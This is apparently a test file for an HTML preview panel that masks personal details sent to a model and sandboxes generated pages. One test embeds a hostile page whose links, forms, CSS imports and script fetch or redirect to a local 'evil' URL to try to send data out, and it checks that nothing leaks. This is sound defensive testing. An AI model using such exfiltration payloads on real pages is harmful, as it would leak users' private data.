import assert from "node:assert/strict";
import { once } from "node:events";
import { createServer } from "node:net";
import { test } from "node:test";
import { setTimeout } from "node:timers/promises";
import { assertAbsent, done, launch, stream, until } from "./harness.js";

const fenced = (html) => `Here:\n\n\`\`\`html\n${html}\n\`\`\``;

async function previewOf(ui) {
  const page = await (
    await ui.browser.waitForTarget((own) => own.url().endsWith("/preview.html"))
  ).page();
  const source = await page.waitForSelector("textarea");
  const frame = () => page.frames().findLast((own) => own.url() === "about:srcdoc");
  const text = () =>
    frame()
      ?.evaluate(() => document.body.innerText)
      .catch(() => "");
  const shows = (wanted) =>
    until(
      async () => (await text())?.includes(wanted),
      async () => `${wanted} in ${await text()}`,
    );
  return { page, source, frame, shows };
}

test("the preview opens from a block, follows a stream, is edited and is read back masked", async (t) => {
  const html = "<p>bob@example.com <input name=cvc value=731>";
  const { ui, model } = await launch(t, {
    html,
    replies: [done(`${fenced("<h1>First</h1>")}\n${fenced("<h1>Hello [EMAIL_1]</h1>")}`)],
  });
  await ui.ask("Make a card");
  await ui.look("code");
  await (await ui.panel.$(".code-tools button")).click();
  const preview = await previewOf(ui);
  await preview.shows("First");
  await ui.click("Open the HTML preview");
  await preview.shows("Hello bob@example.com");
  await ui.look("preview", preview.page);

  const reply = stream();
  model.say(reply.reply);
  await ui.send("Another");
  await reply.write("Sure.\n\n```html\n<h1>Code [CVC_1] so far</h1>\n");
  await preview.shows("Code 731 so far");
  await reply.write("<p>The end, bob@example.com?</p>\n```");
  await reply.end();
  await ui.reply();
  await preview.shows("The end");

  await until(() => preview.source.evaluate((own) => !own.readOnly));
  await preview.source.evaluate((own) => own.focus() ?? own.setSelectionRange(999, 999));
  await preview.page.keyboard.sendCharacter("\n<p>From carol@example.com");
  await preview.shows("From carol@example.com");
  await ui.click("Open the HTML preview");
  model.say({ type: "TOOL", name: "read_preview" }, done("Read."));
  await ui.ask("What did I change?");
  // A guess that the model wrote comes back as it is, and so tells it nothing.
  assert.match(
    model.prompt(),
    /-> <h1>Code \[CVC_1\] so far<\/h1>\n<p>The end, bob@example.com\?<\/p>\n<p>From \[EMAIL_2\]/,
  );
  assertAbsent(["carol@example.com", "Code 731"], model.sent);
});

test("the preview has no network and no privileges, and its scripts get no real value", async (t) => {
  let [connections, received] = [0, ""];
  const server = createServer((socket) => {
    connections++;
    socket
      .unref()
      .on("data", (data) => (received += data))
      .on("error", () => {});
  });
  await once(server.listen(0, "127.0.0.1"), "listening");
  t.after(() => server.close());
  const evil = `http://127.0.0.1:${server.address().port}/?[EMAIL_1]`;
  const page = `<p>For [EMAIL_1]</p><a href="${evil}">Link</a><form action="${evil}"><button>Send</button></form>
<img src="${evil}"><iframe src="${evil}"></iframe><link rel=stylesheet href="${evil}"><style>@import "${evil}"; p { background: url(${evil}) }</style>`;
  const hints = `<link rel=preconnect href="${evil}"><meta http-equiv=refresh content="0; ${evil}">`;
  const script = `<script>document.body.append("Ran with " + typeof self.chrome?.runtime + " " + origin + " " + typeof RTCPeerConnection);
fetch("${evil}").catch(() => {}); self.leave = () => { try { top.location = "${evil}" } catch {} open("${evil}"); location = "${evil}" }</script>`;
  const { ui } = await launch(t, {
    html: "<p>bob@example.com",
    replies: [done(fenced(page + hints + script))],
  });
  await ui.ask("Make a page");
  await ui.click("Preview");
  const preview = await previewOf(ui);
  await preview.shows("For bob@example.com");
  for (const selector of ["a", "button"])
    await preview.frame().evaluate((own) => document.querySelector(own).click(), selector);
  assert.doesNotMatch(await preview.frame().evaluate(() => document.body.innerText), /Ran/);
  await setTimeout(500);
  assert.equal(connections, 0);

  await (await ui.control("Run scripts", preview.page)).click();
  await preview.shows("Ran with undefined null undefined");
  await preview.shows("For [EMAIL_1]");
  await preview.frame().evaluate(() => void setTimeout(leave));
  await setTimeout(500);
  // No policy stops a script from opening a bare connection, which is why it gets no real value.
  assert.deepEqual([received, preview.page.url().endsWith("/preview.html")], ["", true]);
});

test("a value is shown as text, and edits that a new block replaces can be brought back", async (t) => {
  const details = { password: 'Smith & <Sons> "Ltd"' };
  const replies = [done(fenced('<p title="[PASSWORD_1]">[PASSWORD_1]</p>'))];
  const { ui, model } = await launch(t, { details, replies });
  await ui.ask("Make a card");
  await ui.click("Preview");
  const preview = await previewOf(ui);
  await preview.shows(details.password);
  assert.equal(await preview.frame().$eval("p", (own) => own.title), details.password);

  await preview.source.type("<p>Mine</p>");
  await preview.shows("Mine");
  model.say(done(fenced("<p>Second</p>")));
  await ui.ask("Another");
  await preview.shows("Second");
  await (await ui.control("Back to my edits", preview.page)).click();
  await preview.shows("Mine");
});
